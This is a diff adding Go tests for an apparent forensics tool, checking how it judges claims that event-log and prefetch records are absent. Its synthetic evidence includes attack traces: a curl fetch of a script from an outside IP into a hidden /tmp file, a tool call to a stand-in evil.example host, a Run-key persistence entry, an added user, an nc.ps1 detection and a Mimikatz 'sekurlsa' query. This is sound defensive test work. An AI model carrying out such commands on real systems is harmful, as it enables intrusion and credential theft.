@@ -1,0 +1,155 @@
+package verify_test
+
+import (
+	"math/rand/v2"
+	"strings"
+	"testing"
+	"time"
+
+	"github.com/daubert-dfir/daubert/internal/artifact"
+	"github.com/daubert-dfir/daubert/internal/artifact/record"
+	"github.com/daubert-dfir/daubert/internal/casefile"
+	"github.com/daubert-dfir/daubert/internal/casefile/finding"
+	"github.com/daubert-dfir/daubert/internal/format/evtx"
+	"github.com/daubert-dfir/daubert/internal/testkit/scenetest"
+)
+
+// absent claims that the hours after noon, or all time if there are none, have no record of a kind with these fields.
+func (c harness) absent(kind, fields string, hours ...float64) *finding.Finding {
+	c.Helper()
+	var period string
+	for i, hour := range hours {
+		period += []string{`'from':'`, `'to':'`}[i] + noon.Add(time.Duration(hour*float64(time.Hour))).Format(time.RFC3339) + `',`
+	}
+	return c.claim(`{'says':'absent','query':{'kind':'%s',%s'fields':{%s}}}`, kind, period, fields)
+}
+
+func TestAbsenceIsSoughtLoosely(t *testing.T) {
+	const long = "AVERYLONGNAMEOFAPROGRAMTHATISCUT.EXE"
+	hours := func(n time.Duration) time.Time { return noon.Add(n * time.Hour) }
+	c := hostWith(t, map[string]string{
+		"Prefetch/POWERSHELL.EXE-1.pf": prefetchOf(t, `\TOOLS\POWERSHELL.EXE`, hours(6), hours(2)),
+		"Prefetch/OLD.EXE-1.pf":        prefetchOf(t, `\TOOLS\OLD.EXE`, hours(-2)),
+		"Prefetch/LONG-1.pf":           prefetchOf(t, `\TOOLS\`+long[:29], hours(-2)),
+	},
+		defended(1116, "Threat Name", "Tool", "Path", `file:_C:\TMP\nc.ps1`),
+		sysmonStart(`C:\a.exe`, `C:\b.exe`, `"C:\Program Files\b.exe" -x msupdater.chickenkiller.com`),
+		monitored(3, "DestinationPort", "4433"),
+	)
+	for _, query := range [][2]string{
+		{"evtx", `'EventID':1116,'Path':'C:\TMP\nc.ps1'`}, {"evtx", `'EventID':1116,'Path':'c:/tmp/nc'`},
+		{"evtx", `'EventID':1,'CommandLine':'chickenkiller.com'`}, {"evtx", `'EventID':1,'CommandLine':'chickenkiller[.]com'`},
+		{"evtx", `'EventID':1,'CommandLine':'b.exe -x'`}, {"prefetch", `'path':'C:\Tools\Power'`}, {"prefetch", `'executable':'` + long + `'`},
+	} {
+		c.expect(c.absent(query[0], query[1]), finding.Eliminated, "the query finds 1 record")
+	}
+	c.expect(c.absent("evtx", `'EventID':3,'DestinationPort':443`), finding.Inferred, "")
+	c.expect(c.claim(`{'says':'counted','count':0,'query':{'kind':'evtx','fields':{'EventID':1,'CommandLine':'chicken'}}}`),
+		finding.Eliminated, "finds 1 record")
+	c.expect(c.claim(`{'says':'recorded','record':'%s','fields':{'Path':'C:\TMP\nc.ps1'}}`, c.find("1116", "nc.ps1")), finding.Inferred, "")
+	c.expect(c.claim(`{'says':'recorded','record':'%s','fields':{'CommandLine':'chickenkiller.com'}}`, c.find("1", "chicken")),
+		finding.Inferred, "")
+
+	c.expect(c.absent("prefetch", `'executable':'POWERSHELL.EXE'`, 1, 3), finding.Eliminated, "finds 1 record")
+	c.expect(c.absent("prefetch", `'executable':'POWERSHELL.EXE'`, -1, 1), finding.Hypothesis, "do not rule out this period")
+	c.expect(c.absent("prefetch", `'executable':'OLD.EXE'`, -1, 1), finding.Inferred, "")
+}
+
+func TestAbsenceNeedsALogThatWouldHaveShownIt(t *testing.T) {
+	start := func(hour time.Duration, program, command string) evtx.Draft {
+		return later(audited(4688, "NewProcessName", `C:\Windows\System32\`+program, "CommandLine", command), hour*time.Hour)
+	}
+	logon := func(hour time.Duration) evtx.Draft {
+		return later(audited(4624, "TargetUserName", "eve"), hour*time.Hour)
+	}
+	const program = `'Channel':'Security','NewProcessName':'mim.exe'`
+
+	off := hostWith(t, nil, start(0, "smss.exe", ""), logon(1), start(2, "lsass.exe", ""))
+	off.expect(off.absent("evtx", program), finding.Hypothesis, "may not be set to log one")
+	off.expect(off.absent("evtx", `'EventID':4624,'NewProcessName':'mim.exe'`), finding.Hypothesis, "check their names")
+
+	turnedOff := later(audited(4719, "AuditPolicyChanges", "%%8448"), 4*time.Hour)
+	on := hostWith(t, nil, logon(0), start(1, "a.exe", ""), start(3, "a.exe", ""), turnedOff, start(7, "a.exe", ""), start(9, "a.exe", ""))
+	on.expect(on.absent("evtx", program, 1, 3), finding.Inferred, "")
+	on.expect(on.absent("evtx", program, 7.5, 9), finding.Inferred, "")
+	on.expect(on.absent("evtx", program, 0, 3), finding.Hypothesis, "covers only")
+	on.expect(on.absent("evtx", program, 5, 6), finding.Hypothesis, "may have been turned off at 2025-03-04 16:00")
+	on.expect(on.absent("evtx", `'EventID':4688,'CommandLine':'sekurlsa'`, 1, 3), finding.Hypothesis, "may not be set to log one")
+	on.expect(on.absent("evtx", `'EventID':1102`), finding.Inferred, "")
+
+	namesake := hostWith(t, nil, logged("Mitigations", "Microsoft-Windows-Security-Mitigations/KernelMode", 1, "A", "b"))
+	namesake.expect(namesake.absent("evtx", `'Channel':'Security','EventID':1102`), finding.Hypothesis, "has no events of")
+
+	numbered := func(d evtx.Draft, number uint64) evtx.Draft {
+		d.RecordID = number
+		return d
+	}
+	parted := open(t, folderWith(t, map[string]string{
+		"old.evtx": logOf(t, logon(0), logon(2)), "new.evtx": logOf(t, numbered(logon(30), 10), numbered(logon(32), 15)),
+	}))
+	const user = `'EventID':4624,'TargetUserName':'mallory'`
+	parted.expect(parted.absent("evtx", user, 0, 2), finding.Inferred, "")
+	parted.expect(parted.absent("evtx", user, 1, 20), finding.Hypothesis, "no file of this log covers")
+	parted.expect(parted.absent("evtx", user, 30, 32), finding.Hypothesis, "records are missing")
+}
+
+// The evidence is small, since every claim reads it again.
+func searchedScene(t *testing.T) string {
+	scene := scenetest.New(true)
+	pc := scene.Windows("PC1", "10.0.0.5")
+	session := pc.Desktop(scenetest.User("Jörg"), "203.0.113.9")
+	tool := session.Explorer.Run(`C:\Users\Public\tool.exe -c "http://a.evil.example/x?y=1&z=%20" \\10.0.0.9\share\out.txt`)
+	tool.Connect("2001:db8::7", 4433)
+	tool.Set(`HKLM\Software\Microsoft\Windows\CurrentVersion\Run\Updater`, `%APPDATA%\u.exe /quiet`)
+	session.InstallService("Helper", `"C:\Program Files\h.exe" -k`, "demand")
+	session.RegisterTask("Nightly", `C:\Tools\n.exe /all`)
+	scene.Append("PC1/C/Windows/Prefetch/TOOL.EXE-1.pf", []byte(prefetchOf(t, `\USERS\PUBLIC\TOOL.EXE`, scene.Now, scenetest.Start)))
+	shell := scene.Linux("web01", scenetest.Enriched).SSH("deploy", "198.51.100.4")
+	shell.Enter("curl", "-o", "/tmp/.x", "http://198.51.100.4/x.sh")
+	shell.AddUser("backup2")
+	return scene.Write(t)
+}
+
+func TestNoValueThatSearchFindsIsAbsent(t *testing.T) {
+	c, random := open(t, searchedScene(t)), rand.New(rand.NewPCG(15, 2027))
+	records := c.records(casefile.Query{})
+	kinds, found := map[string]int{}, map[string]bool{}
+	for n := 0; n < 10_000; {
+		r := records[random.IntN(len(records))]
+		i := random.IntN(len(r.Fields))
+		items := record.Items(r.View(), i)
+		value := []rune(items[random.IntN(len(items))])
+		// Part of a number is another number, and part of a log's name another log.
+		if isWhole := strings.Trim(string(value), "0123456789abcdefx") == "" || artifact.IsRoutingField(r.Fields[i].Name); !isWhole {
+			start := random.IntN(len(value))
+			value = value[start : start+1+random.IntN(len(value)-start)]
+		}
+		text := []func(string) string{strings.ToLower, strings.ToUpper, strings.TrimSpace}[random.IntN(3)](string(value))
+		if strings.TrimSpace(text) == "" {
+			continue
+		}
+		if key := strings.ToLower(text); !found[key] && n%10 == 0 {
+			hits, _, err := c.gate.Snapshot().Search(t.Context(), c.gate.Coverage().Sources, casefile.Query{AnyOf: []string{text}}, 1)
+			if found[key] = len(hits) > 0; err != nil || !found[key] {
+				t.Fatalf("search does not find %q (%v)", text, err)
+			}
+		}
+		query := &finding.Query{Host: r.Host, Kind: r.Kind, Fields: map[string]finding.Quote{r.Fields[i].Name: {text}}}
+		if channel, _ := artifact.LogOf(r); channel != "" {
+			query.Fields[artifact.ChannelField] = finding.Quote{channel}
+		}
+		if times := append(record.Items(r.View(), record.Index(r.View(), "run_times")), record.FormatTime(r.Time)); random.IntN(2) == 0 {
+			query.From = times[random.IntN(len(times))]
+			query.To = query.From
+		}
+		f := &finding.Finding{Submission: finding.Submission{Claims: []finding.Claim{{Says: finding.Absent, Query: query}}}}
+		if err := c.gate.Judge(t.Context(), f); err != nil || f.Status != finding.Eliminated {
+			t.Fatalf("%s is %s, though record %s holds it: %v (%v)", asJSON(query), f.Status, r.ID(), f.Reasons, err)
+		}
+		kinds[r.Kind]++
+		n++
+	}
+	if len(kinds) < 3 {
+		t.Errorf("only %v were sampled", kinds)
+	}
+}
